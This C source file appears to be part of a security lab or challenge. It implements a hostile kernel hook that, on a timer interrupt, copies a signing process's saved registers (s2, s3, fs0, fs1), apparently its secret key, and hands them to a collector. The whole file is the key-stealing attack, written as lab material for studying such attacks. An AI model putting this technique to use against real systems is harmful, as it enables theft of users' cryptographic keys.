// SPDX-License-Identifier: GPL-2.0-only
/* Part 1: a hostile kernel that reads the signer's registers. */
#include "floats.h"
#include "hooks.h"
#include "loot.h"

static void before_resume(struct pt_regs *regs)
{
	unsigned long key[4] = { regs->s2, regs->s3 };

	if (regs->cause != (CAUSE_IRQ_FLAG | IRQ_S_TIMER))
		return;
	ASM_WITH_FLOATS("fmv.x.d %0, fs0; fmv.x.d %1, fs1", : "=r"(key[2]), "=r"(key[3]));
	hand_in(key, sizeof(key));
}

HOOKS(.before_resume = before_resume);
